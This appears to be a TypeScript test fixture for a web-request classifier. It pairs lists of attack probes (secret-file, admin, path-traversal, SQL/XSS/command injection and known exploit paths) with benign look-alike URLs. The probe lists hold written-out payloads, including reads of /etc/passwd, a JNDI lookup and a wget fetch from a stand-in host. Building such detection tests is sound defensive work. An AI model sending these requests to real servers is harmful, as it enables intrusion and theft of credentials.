// Request targets with the answers of `probe_kind`, which the Spark backend is also held to.

const lines = (text: string) => text.trim().split(/\s+/);

export const PROBES = {
  secrets: lines(`/.env /api/.env.production /%2eenv /%252eenv /.ENV /.git/config /.git/HEAD /.aws/credentials
    /wp-config.php.bak /.ssh/id_rsa /backup.sql /db.sql.gz /backup.zip /.DS_Store /config.php /phpinfo.php
    /actuator/env /index.php.bak /.env?x=1 http://example.com/.env //.env /.htpasswd /.git%2fconfig /prod.env`),
  admin: lines(`/wp-login.php /blog/wp-admin/ //xmlrpc.php /admin /admin/users /administrator/index.php /phpMyAdmin/
    /phpmyadmin2/index.php /manager/html /wp%2dlogin.php /server-status /wp-admin/setup-config.php?step=1
    /db/phpMyAdmin/index.php`),
  traversal: lines(String.raw`/../../etc/passwd /cgi-bin/.%2e/.%2e/.%2e/.%2e/bin/sh /get?file=../../app/settings.py
    /get?f=..%2f..%2f..%2fetc%2fpasswd /static/%252e%252e%252f%252e%252e%252f%252e%252e%252fsecret /etc/passwd
    /cgi-bin/%%32%65%%32%65/%%32%65%%32%65/%%32%65%%32%65/bin/sh /?page=/etc/passwd /x/..%c0%af..%c0%af..%c0%afboot
    /d?f=..\x5C..\x5Cwindows\x5Cwin.ini /mifs/.;/services /?f=php://filter/resource=index /img/../../etc/passwd%00.png
    /?f=....//....//....//var/log /static/..%2f..%2fsecret.txt /get?file=../settings.py /?cmd=cat+/etc/passwd
    /@fs/etc/passwd?raw??`),
  injection: lines(`/item?id=1%20UNION%20SELECT%20password%20FROM%20users /item?id=1+union+all+select+1,2
    /item?id=1/**/UNION/**/SELECT/**/1 /item?id=1%27%20OR%20%271%27%3D%271 /item?id=1+or+1=1 /item?id=1%2527%2520or%25201%253d1--
    /login?user=admin'-- /item?id=1+AND+SLEEP(5) /item?id=1;WAITFOR+DELAY+'0:0:5' /item?id=1;DROP+TABLE+users
    /s?q=%3Cscript%3Ealert(1)%3C/script%3E /s?q=%22%3E%3Cimg+src=x+onerror=alert(1)%3E /?x=%24%7Bjndi:ldap://a.example/a%7D
    /ping?host=a;cat+/etc/passwd /ping?host=a%7Cwhoami /shell?cd+/tmp;wget+http://a.example/x /?q={{7*7}} /ping?host=a;id
    /?a=fetch&content=<php>die(@md5(x))</php> /?%ADd+allow_url_include%3d1 /item?id=1'+or+'a'='a
    /item?id=1;SELECT+*+FROM+users /item?id=1+AND+(SELECT+1)`),
  exploit:
    lines(`/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php /boaform/admin/formLogin /HNAP1/ /uploads/shell.php
    /blog/wp-includes/wlwmanifest.xml /wp-content/plugins/forms/readme.txt /+CSCOE+/logon.html /vpn/../vpns/cfg/smb.conf`),
};

export const ORDINARY = lines(`/ * /index.php /login /robots.txt /favicon.ico /.well-known/acme-challenge/abc
  /.well-known/security.txt /blog/what-is-a-.env-file /docs/environment /static/env.js /blog/securing-wp-admin-pages
  /wp-admin/admin-ajax.php?action=like /wp-admin/css/login.min.css /admin/app.js /wp-cron.php?doing_wp_cron=1 /wp-json/wp/v2/posts
  /blog/tags/admin /tags/phpmyadmin /administration /about/administrators /search?q=european+union+selection /search?q=select+a+plan
  /search?q=rock+and+roll /search?q=o%27brien /search?q=men%27s+or+women%27s /search?q=how+to+sleep+(8+hours)
  /search?q=100%25+cotton /search?q=.env /search?q=drop+table+lamp /search?q=cats+%7C+dogs /search?q=time.sleep(5)
  /search?q=what+is+/etc/passwd /login?next=../account /login?next=%2Fadmin%2F /a/b/../../img/logo.png /wiki/Etc...
  /list?sort=name;id=3 /list?fields=name|id /shop?filter=price+gt+5+and+stock+eq+1 /files/schema/tables.sql /downloads/app.zip
  /config.json /manifest.json /api/config /actuator/health /repo.git/info/refs /.github/logo.png /cart;jsessionid=1A53
  /search?q=credit+union+select+account /blog/.env-files-explained /actuator/linear-12v /api?fields=name;id
  /search?q=system(of+a+down) /caf%C3%A9 /100% /%E0%A4%A /wiki/System_(disambiguation) /go?to=https%3A%2F%2Fexample.com%2F%3Fa%3D1%26b%3D1`);
